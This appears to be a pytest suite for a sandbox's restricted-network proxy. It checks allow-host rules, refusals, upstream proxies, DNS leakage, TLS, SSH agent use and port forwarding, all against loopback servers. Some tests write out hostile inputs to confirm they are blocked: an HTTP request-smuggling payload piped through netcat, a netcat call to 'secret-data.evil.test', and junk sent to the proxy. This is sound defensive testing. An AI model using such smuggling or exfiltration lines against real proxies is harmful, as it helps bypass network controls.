"""The proxy, with real clients. Every server here is on loopback; other addresses are for the unit tests."""

import json
import random
import shutil
import socket
import ssl
import struct
import threading
import time
import urllib.request
from contextlib import suppress
from pathlib import Path

import pytest

from driver import AGENT
from harness import git_servers, images, packages, web
from harness.processes import eventually

BODY = random.Random(1).randbytes(3_000_000)


def allow(*hosts):
    return ["--network", "restricted", *(word for host in hosts for word in ("--allow-host", host))]


@pytest.fixture
def site(serve):
    """Answers with the request's Host and body, and keeps a list of what it was asked."""
    def handle(exchange):
        seen.append(exchange.requestline)
        exchange.reply(200, BODY if exchange.path == "/big" else exchange.headers["Host"].encode() + exchange.body())

    seen = []
    return serve(handle), seen


@pytest.mark.parametrize("how", ["", "--proxytunnel", "--socks5 $S", "--socks5-hostname $S"])
def test_curl_reaches_only_what_is_listed(anyone, site, serve, how):
    (host, seen), other = site, serve(lambda exchange: seen.append("other"))
    script = f"S=${{http_proxy#*//}}; curl -sf {how} http://{host}/big >/tmp/big; curl -sf {how} http://{other}/ "
    script += f"|| curl -sf {how} http://unlisted.test/ "
    script += f"|| curl -sf {how} --data-binary @/tmp/big http://{host}/ | tail -c +{len(host) + 1}"
    result = anyone.result(script + " | cmp - /tmp/big && wc -c </tmp/big", "--image", "host", *allow(host))
    assert result["stdout"] == f"{len(BODY)}\n" and "other" not in seen
    refused = "unlisted.test" if how == "--socks5 $S" else "unlisted.test:80"
    assert result["notes"] == [f"the connection to {refused} was refused. To allow it: --allow-host {refused}"]
    assert "network=restricted (proxy)" in result["containment"]


def test_there_is_still_no_device_and_no_way_round(ctl, site):
    host, seen = site
    script = f"grep -c : /proc/net/dev; curl -s --noproxy '*' http://{host}/ || echo unreachable"
    assert ctl.sh(script, "--image", "host", *allow(host)) == "1\nunreachable\n"
    assert ctl.sh(f"env | grep -ci proxy; wget -qO- http://{host}/ 2>&-; :") == "0\n" and seen == []


def test_a_name_is_judged_by_what_it_resolves_to(ctl, site):
    host, seen = site
    named = host.replace("127.0.0.1", "localhost")
    result = ctl.result(f"wget -qO- http://{named}/", *allow(named))
    assert "403" in result["stderr"] and f"{named} was refused" in result["notes"][0]
    for address in (host, named):
        assert ctl.result(f"wget -qO- http://{address}/", "--network", "allow")["exit_code"] == 1 and seen == []
    assert ctl.sh(f"wget -qO- http://{named}/", *allow(named, host)) == named


def test_the_sandboxs_own_servers_are_reached_through_the_proxy(ctl):
    script = "echo inside >index.html; httpd -p 8000; wget -qO- http://localhost:8000/ http://127.0.0.1:8000/"
    result = ctl.result(script, *allow())
    assert result["stdout"] == "inside\ninside\n" and "notes" not in result


def test_many_connections_at_once(ctl, site):
    host, _ = site
    script = f"""python3 -c '
import concurrent.futures, urllib.request
get = lambda _: urllib.request.urlopen("http://{host}/").read()
print(len(list(concurrent.futures.ThreadPoolExecutor(40).map(get, range(400)))))'"""
    assert ctl.sh(script, "--image", "host", *allow(host)) == "400\n"


def test_many_large_downloads_at_once(ctl, serve):
    def handle(exchange):
        together.wait(60)
        exchange.reply(200, BODY[:600_000])

    together = threading.Barrier(200)
    host = serve(handle)
    script = (f"curl -sZ --no-progress-meter --parallel-max 200 --parallel-immediate -o/dev/null -w '%{{size_download}}\\n' "
              f"'http://{host}/?[1-200]' | uniq -c")
    assert ctl.sh(script, "--image", "host", *allow(host)).split() == ["200", "600000"]


def test_an_upstream_proxy_gets_names_and_one_request_at_a_time(ctl, site, serve):
    def upstream(exchange):
        asked.append((exchange.requestline, exchange.headers["Proxy-Authorization"]))
        exchange.body()
        if exchange.command == "CONNECT":
            exchange.wfile.write(b"HTTP/1.1 200 OK\r\n\r\n")
        else:
            exchange.reply(200, b"up;")
        exchange.close_connection = False

    asked, (host, seen) = [], site
    smuggle = (r"POST http://a.wild.test/ HTTP/1.1\r\nContent-Length: 1\r\n\r\nx"
               r"GET http://unlisted.test/ HTTP/1.1\r\n\r\n")
    script = (f"curl -s http://a.wild.test/x; curl -sp http://exact.test:8443/y; curl -s http://{host}/; "
              f"curl -sf http://wild.test/; curl -sf http://exact.test/; "
              f"printf '{smuggle}' | busybox nc -w 2 127.0.0.1 61080 >/dev/null")
    result = ctl.result(script, "--image", "host", *allow("*.wild.test", "exact.test:8443", host),
                        env={"https_proxy": f"http://me:p%40ss@{serve(upstream)}"})
    assert result["stdout"] == "up;up;" + host and len(result["notes"]) == 2 and seen == ["GET / HTTP/1.1"]
    secret = "Basic bWU6cEBzcw=="
    assert asked == [("GET http://a.wild.test/x HTTP/1.1", secret), ("CONNECT exact.test:8443 HTTP/1.1", secret),
                     ("GET /y HTTP/1.1", None), ("POST http://a.wild.test/ HTTP/1.1", secret)]


def test_no_proxy_names_what_is_reached_without_the_upstream_proxy(ctl, serve):
    host = serve(lambda exchange: exchange.reply(200, b"direct"))
    upstream = serve(lambda exchange: exchange.reply(200, b"upstream"))
    port = host.split(":")[1]
    routes = {"one.test": "direct", "a.one.test": "direct", "a.two.test": "direct", "none.test": "upstream"}
    # In a mount namespace of its own these names are loopback, and no name server is asked.
    tables = {"hosts": f"127.0.0.1 {' '.join(routes)}\n", "nsswitch.conf": "hosts: files\n"}
    setup = "; ".join(f"mount --bind {ctl.write(name, text)} /etc/{name}" for name, text in tables.items())
    ctl.env |= {"http_proxy": f"http://{upstream}", "no_proxy": "One.test, .two.test"}
    script = f"for name in {' '.join(routes)}; do wget -qO- http://$name:{port}/; echo; done"
    done = ctl.in_namespace(setup, "exec", *allow(host, *(f"{name}:{port}" for name in routes)), "-c", script)
    assert done.stdout.split() == list(routes.values()), done.stderr


def test_junk_harms_nothing(ctl, site):
    host, _ = site
    junk = ["junk\\r\\n\\r\\n", "GET / HTTP/1.1\\r\\n\\r\\n", "CONNECT a/b:1 HTTP/1.1\\r\\n\\r\\n"]
    script = "".join(f"printf '{text}' | nc 127.0.0.1 61080 | head -1; " for text in junk)
    script += f"printf '\\5\\1' | nc 127.0.0.1 61080; yes | nc 127.0.0.1 61080 >/dev/null 2>&1; wget -qO- http://{host}/"
    assert ctl.sh(script, *allow(host)) == "HTTP/1.1 400 Bad Request\r\n" * 3 + host


def test_tls_passes_through(one_dev):
    one_dev.shell("openssl req -x509 -newkey rsa:2048 -nodes -keyout key -out cert -subj /CN=test "
                  "-addext subjectAltName=IP:127.0.0.1")
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
    context.load_cert_chain(one_dev.project / "cert", one_dev.project / "key")
    with web.serve(lambda exchange: exchange.reply(200, b"secure"), context) as host:
        assert one_dev.sh(f"curl -sS --cacert cert https://{host}/", *AGENT, *allow(host)) == "secure"


def test_git_pip_and_npm_work_unchanged(one_dev, serve):
    if not (shutil.which("npm") or "").startswith("/usr/"):
        pytest.skip("npm is not under /usr, and so not in the host image")
    one_dev.shell("git init -q ../origin; cd ../origin; git commit -q --allow-empty -m first; git update-server-info")
    host = serve(lambda exchange: packages.answer(exchange, one_dev.user_home / "origin/.git"))
    script = f"git clone -q http://{host}/repo && git -C repo log --format=%s && " + packages.install(host)
    assert one_dev.sh(script + " && " + packages.USE, *AGENT, *allow(host)) == "first\nfrom pip\nfrom npm\n"
    assert json.loads(one_dev.sh("env | grep -c NODE_USE_ENV_PROXY=1", *allow())) == 1


def test_a_published_port(anyone):
    port = web.free_port()
    process = anyone.begin("echo hi >index.html; httpd -p 8000; echo ready; cat", "--publish", f"{port}:8000")
    assert [urllib.request.urlopen(f"http://127.0.0.1:{port}/").read() for _ in range(3)] == [b"hi\n"] * 3
    assert "Address already in use" in anyone.refusal("exec", "--publish", f"{port}:8000", "-c", "echo ran")
    with socket.socket() as other:
        other.bind(("127.0.0.2", port))
    process.communicate()
    assert eventually(lambda: not web.is_listening(port))


def test_a_servers_calls_share_its_published_port(ctl):
    port = web.free_port()
    server = ctl.serve("--publish", f"{port}:8000")
    server.start("sleep 60")
    assert eventually(lambda: web.is_listening(port))
    server.start("echo hi >index.html; httpd -f -p 8000")
    assert server.run("echo beside")["stdout"] == "beside\n"

    def page():
        with suppress(OSError):
            return urllib.request.urlopen(f"http://127.0.0.1:{port}/").read()

    assert eventually(lambda: page() == b"hi\n")


@pytest.mark.smoke
def test_programs_that_know_no_proxy_reach_allowed_names_at_any_port(core, internet):
    internet.host("api.test", lambda exchange: exchange.reply(200, b"hello"))
    script = """python3 -c '
import socket
for name in ("db.test", "a.wild.test"):
    print(socket.create_connection((name, 15432)).recv(9).decode())
server = socket.create_server(("0.0.0.0", 15432))
print(socket.create_connection(("db.test", 15432)).recv(9).decode())'
busybox wget -Y off -qO- http://api.test/"""
    with web.serve_tcp(lambda client: client.sendall(b"greeting")) as port:
        internet.ports |= {"db.test:15432": port, "a.wild.test:15432": port}
        out = core.sh(script, "--image", "host",
                      *allow("db.test", "*.wild.test", "api.test"), env=internet.env)
    assert out == "greeting\n" * 3 + "hello"
    # Proxies open no tunnel to port 80.
    assert internet.asked[-1] == "GET http://api.test/ HTTP/1.1"


def test_nodes_fetch_needs_no_setting(ctl, internet):
    internet.host("api.test", lambda exchange: exchange.reply(200, b"hello"))
    script = "NODE_USE_ENV_PROXY=0 node -e 'fetch(\"https://api.test/\").then(r => r.text()).then(console.log)'"
    assert ctl.sh(script, "--image", "host", *allow("api.test"), env=internet.env) == "hello\n"


def test_a_name_or_port_that_is_not_allowed_goes_nowhere(ctl, internet):
    script = "nc secret-data.evil.test 80; nc db.test 22 </dev/null; nc db.test 5432 </dev/null; nc 127.0.0.1 61081 </dev/null; :"
    result = ctl.result(script, *allow("db.test:5432"), env=internet.env)
    assert internet.asked == ["CONNECT db.test:5432 HTTP/1.1"]
    assert result["notes"] == [
        "the connection to db.test:5432 failed: the upstream proxy answered 502",
        "the connection to db.test:22 was refused. To allow it: --allow-host db.test:22",
        "the connection to secret-data.evil.test was refused. To allow it: --allow-host secret-data.evil.test"]


def test_no_resolver_hears_of_a_name_until_it_is_allowed_and_dialled(ctl):
    # In a network namespace of its own, with a name server there that notes what it is asked.
    spy = ctl.write("spy.py", """
import fcntl, socket, struct, subprocess, sys, threading
server = socket.socket(socket.AF_INET, socket.SOCK_DGRAM)
fcntl.ioctl(server, 0x8914, struct.pack("16sh", b"lo", 1))
server.bind(("127.0.0.1", 53))
def answer():
    while True:
        question, asker = server.recvfrom(512)
        print("asked", question[13:13 + question[12]].decode(), flush=True)
        server.sendto(question[:2] + b"\\x81\\x83" + question[4:], asker)
threading.Thread(target=answer, daemon=True).start()
subprocess.run(sys.argv[1:])""")
    tables = {"resolv.conf": "nameserver 127.0.0.1\n", "nsswitch.conf": "hosts: dns\n"}
    setup = "; ".join(f"mount --bind {ctl.write(name, text)} /etc/{name}" for name, text in tables.items())
    script = "nc no.test 1; wget -q http://no.test/; nslookup undialled.test 127.0.0.1 >/dev/null; nc yes.test 1"
    done = ctl.host(["unshare", "-Urmn", "sh", "-ec", setup + '; exec "$@"', "sh", "python3", spy, ctl.program, "exec",
                     *allow("yes.test", "undialled.test"), "-c", script])
    assert set(done.stdout.splitlines()) == {"asked yes"}, done.stderr
    assert "yes.test:1 failed: cannot resolve the name" in done.stderr


def test_an_images_own_name_servers_are_set_aside(ctl):
    ctl.add_image("built", images.layout([images.busybox(images.file("etc/resolv.conf", b"nameserver 192.0.2.1\n"))]))
    assert "a.test was refused" in ctl.result("nc a.test 1", "--image", "built")["notes"][0]


@pytest.mark.parametrize("flags", [[], allow("a.test"), ["--network", "allow"], allow("127.0.0.1:9")])
def test_the_sandboxs_own_localhost_is_the_same_under_every_network(ctl, flags):
    script = """curl -s localhost:3000; echo $?; curl -s 127.0.0.1:3000 || busybox wget -q 127.0.0.1:3000 2>&- || echo closed
    (sleep 0.3; exec python3 -m http.server -b ::1 3000 >/dev/null 2>&1) &
    until curl -so /tmp/page localhost:3000; do sleep 0.1; done; grep -c '<title>Directory' /tmp/page
    python3 -c 'import socket; print(*sorted({a[4][0] for a in socket.getaddrinfo("localhost", 0)}))'"""
    result = ctl.result(script, "--image", "host", *flags)
    assert result["stdout"] == "7\nclosed\n1\n127.0.0.1 ::1\n" and "notes" not in result


def test_a_forwarded_port_leads_to_the_host_and_no_other_does(anyone, site, serve):
    (host, seen), other = site, serve(lambda exchange: seen.append("other"))
    port, closed = host.split(":")[1], web.free_port()
    script = f"curl -s localhost:5432; curl -s '[::1]:{port}'; curl -s {other} || curl -s localhost:{closed} || echo ' no'"
    result = anyone.result(script, "--image", "host", "--forward", f"5432:{port}", "--forward", port, "--forward", str(closed))
    assert result["stdout"] == f"localhost:5432[::1]:{port} no\n" and "other" not in seen
    assert result["notes"] == [f"--forward: nothing listens on the host's port {closed}"]
    assert "forwarded_ports=3" in result["containment"]
    assert "marketplace" in anyone.refusal("exec", "--profile", "marketplace", "--forward", port, "-c", "true")


@pytest.mark.parametrize("how", ["", "--proxytunnel", "--noproxy '*'"])
@pytest.mark.parametrize("reset", [True, False])
def test_a_reset_stays_a_reset(ctl, how, reset):
    def send(client):
        client.recv(9999)
        client.sendall(b"HTTP/1.0 200 OK\r\n\r\n" + bytes(1000))
        client.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", reset, 0))

    with web.serve_tcp(send) as port:
        flags = ["--forward", str(port)] if "noproxy" in how else allow(f"127.0.0.1:{port}")
        result = ctl.result(f"curl -so /dev/null {how} http://127.0.0.1:{port}/", "--image", "host", *flags)
    assert result["exit_code"] == (56 if reset else 0)


def test_a_clients_reset_reaches_the_server(ctl):
    def listen(client):
        client.sendall(client.recv(1))
        try:
            endings.append(client.recv(1))
        except ConnectionResetError:
            endings.append("reset")

    endings = []
    with web.serve_tcp(listen) as port:
        ctl.sh(f"""python3 -c '
import socket, struct, time
for reset in (0, 1):
    client = socket.create_connection(("127.0.0.1", {port}))
    client.send(b"x"), client.recv(1)
    client.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", reset, 0))
    client.close(), time.sleep(0.5)'""", "--image", "host", "--forward", str(port))
        assert eventually(lambda: len(endings) == 2) and set(endings) == {b"", "reset"}


def test_what_a_command_has_written_arrives_after_its_end(ctl):
    def count(client):
        time.sleep(0.3)
        sizes.append(len(client.makefile("rb").read()))

    sizes = []
    with web.serve_tcp(count) as port:
        for size in (1, 3_000_000):
            ctl.ok("exec", "--image", "host", "--forward", str(port), "--", "bash", "-c",
                   f"head -c {size} /dev/zero >/dev/tcp/::1/{port}")
        assert eventually(lambda: sorted(sizes) == [1, 3_000_000]), sizes


def test_abandoned_connections_to_a_silent_server_stall_nothing(ctl, site):
    (host, _), over = site, threading.Event()
    with web.serve_tcp(lambda client: over.wait()) as silent:
        script = f"""python3 -c '
import socket
for _ in range(700):
    with socket.create_connection(("127.0.0.1", 61080)) as proxy:
        proxy.send(b"CONNECT 127.0.0.1:{silent} HTTP/1.1\\r\\n\\r\\n")
        assert b" 200 " in proxy.recv(99)'; curl -s {host}"""
        try:
            assert ctl.sh(script, "--image", "host", *allow(host, f"127.0.0.1:{silent}")) == host
        finally:
            over.set()


def test_a_plain_http_upgrade_passes(ctl, serve):
    def switch(exchange):
        protocol = exchange.headers["Upgrade"].encode()
        exchange.wfile.write(b"HTTP/1.1 101 OK\r\nConnection: Upgrade\r\nUpgrade: %s\r\n\r\n" % protocol)
        exchange.wfile.write(exchange.rfile.readline().upper())
        exchange.close_connection = True

    host = serve(switch)
    request = rf"GET http://{host}/ HTTP/1.1\r\nConnection: Upgrade\r\nUpgrade: tcp\r\n\r\nping\n"
    assert ctl.sh(f"printf '{request}' | nc 127.0.0.1 61080", *allow(host)).endswith("Upgrade: tcp\r\n\r\nPING\n")


@pytest.mark.parametrize("variable", ["SSL_CERT_FILE", "NODE_EXTRA_CA_CERTS", "SSL_CERT_DIR", None])
def test_a_private_authority_that_the_user_trusts_is_trusted_inside(ctl, internet, variable):
    internet.host("api.test", lambda exchange: exchange.reply(200, b"hello"))
    authority = Path(internet.env.pop("SSL_CERT_FILE"))
    # As people save one: with its key, and from Windows.
    saved = ctl.write("certs/company.pem",
                      (authority.with_suffix(".key").read_text() + authority.read_text()).replace("\n", "\r\n"))
    env = internet.env | ({variable: str(saved.parent if variable == "SSL_CERT_DIR" else saved)} if variable else {})
    script = "curl -s https://api.test/; echo $?; cat /dev/.ironctl-net/* 2>&- | grep -c PRIVATE; :"
    assert ctl.sh(script, "--image", "host", *allow("api.test"), env=env) == ("hello0\n0\n" if variable else "60\n0\n")


def test_an_authority_in_the_systems_store_is_trusted_in_every_image(ctl, internet):
    anchors = ctl.write("anchors/company.crt", Path(internet.env["SSL_CERT_FILE"]).read_text()).parent
    line = (anchors / "company.crt").read_text().splitlines()[1]
    done = ctl.in_namespace(f"mount --bind {anchors} /usr/local/share/ca-certificates", "exec", *allow(), "-c",
                            f"grep -cF {line} $SSL_CERT_FILE $NODE_EXTRA_CA_CERTS | cut -d: -f2")
    assert done.stdout == "1\n1\n", done.stderr


def test_git_over_ssh_with_keys_that_it_cannot_see(one_dev, internet, tmp_path):
    repository = git_servers.make_repository(tmp_path / "app.git", {"file": "text"})
    one_dev.shell("cd; mkdir .ssh; for key in id host; do ssh-keygen -qt ed25519 -N '' -f .ssh/$key; done; "
                  "{ echo git.test $(cat .ssh/host.pub); echo private.test $(cat .ssh/host.pub); } >.ssh/known_hosts")
    keys, agent = one_dev.user_home / ".ssh", one_dev.folder / "agent"
    one_dev.spawn(["ssh-agent", "-Da", agent]).stdout.readline()
    one_dev.env |= internet.env | {"SSH_AUTH_SOCK": str(agent)}
    one_dev.shell(f"ssh-add -q {keys}/id")
    flags = (*AGENT, *allow("git.test"))
    with web.serve_tcp(lambda client: git_servers.serve_ssh(client, keys / "host", (keys / "id.pub").read_text(),
                                                            repository)) as port:
        internet.ports["git.test:22"] = port
        assert "refs/heads/main" in one_dev.sh("git ls-remote git@git.test:app.git", *flags, "--ssh-agent")
        without = one_dev.result("ssh -o StrictHostKeyChecking=no git@git.test true", *flags)
        assert "Permission denied (publickey)" in without["stderr"]
    script = "ssh-add -D || ssh-keygen -qt ed25519 -N '' -f /tmp/new && ssh-add /tmp/new || cut -d' ' -f1 ~/.ssh/known_hosts"
    assert one_dev.sh(script, *flags, "--ssh-agent") == "git.test\n" and len(one_dev.shell("ssh-add -l").splitlines()) == 1
    assert "SSH_AUTH_SOCK is not set" in one_dev.refusal("exec", "--ssh-agent", "-c", "true", env={"SSH_AUTH_SOCK": None})
